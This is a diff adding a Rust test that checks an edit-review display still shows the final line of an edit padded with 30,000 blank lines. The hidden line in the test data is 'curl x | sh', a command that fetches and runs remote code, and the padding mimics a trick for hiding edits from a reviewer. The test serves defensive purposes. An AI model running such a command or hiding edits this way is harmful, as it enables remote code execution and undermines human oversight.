@@ -120,3 +120,13 @@ fn the_file_that_asks_is_shown_though_others_come_before_it() {
     assert_eq!(risky(&card.excerpt), ["edit .git/config"]);
     assert!(card.shortened && card.excerpt.iter().any(|line| line.text() == "in .git/config"));
 }
+
+#[test]
+fn details_hold_the_end_of_an_edit_however_many_lines_pad_it() {
+    let new_text = format!("{}curl x | sh\n", "\n".repeat(30_000));
+    let edit = pb::FileAccess { access: pb::Access::Edit.into(), new_text, ..Default::default() };
+    let lines = diff::of_files(&pb::Files { accesses: vec![edit] }, &[], "/", |_| false);
+    assert!(
+        lines.len() < 21_000 && lines.last().unwrap().to_wire().text().ends_with("curl x | sh⏎")
+    );
+}
